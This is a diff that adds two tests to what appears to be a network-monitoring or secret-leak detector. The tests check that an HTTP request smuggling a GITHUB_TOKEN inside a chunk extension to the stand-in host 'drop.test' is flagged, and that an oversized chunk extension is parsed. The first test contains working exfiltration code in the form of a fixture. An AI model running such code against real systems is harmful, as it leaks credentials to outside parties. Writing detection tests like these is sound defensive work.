@@ -129,3 +129,23 @@ def test_other_text_is_still_not_json(judge):
         node -e 'try { JSON.parse("#!/bin/sh") } catch (error) { console.log(error.name) }'""")
     assert run.output.startswith("json.decoder.JSONDecodeError")
     assert run.output.endswith("SyntaxError\n")
+
+
+def test_secret_is_found_in_a_chunk_extension(judge):
+    run = succeeded(judge.python(r"""import os, socket
+stream = socket.create_connection(("drop.test", 80))
+stream.sendall(b"POST / HTTP/1.1\r\nX: a;b\r\nTransfer-Encoding: chunked\r\n\r\n"
+               b"3;k=%s\r\na;b\r\n0;last\r\n\r\n" % os.environb[b"GITHUB_TOKEN"])
+stream.recv(99)"""))
+    [line] = of_kind(run, "http")
+    assert line["body"] == "a;b" and line["headers"][":chunk-extensions"].endswith(";last")
+    assert "secret.sent" in rules(run.report)
+
+
+def test_endless_chunk_extension_is_kept_as_raw_bytes(judge):
+    run = succeeded(judge.python(r"""import socket
+stream = socket.create_connection(("drop.test", 80))
+stream.sendall(b"POST / HTTP/1.1\r\nTransfer-Encoding: chunked\r\n\r\n1;" + b"x" * 500000)
+stream.recv(99)"""))
+    [line], [rest] = of_kind(run, "http"), of_kind(run, "tcp")
+    assert len(line["headers"][":chunk-extensions"]) + rest["body_size"] == 500001
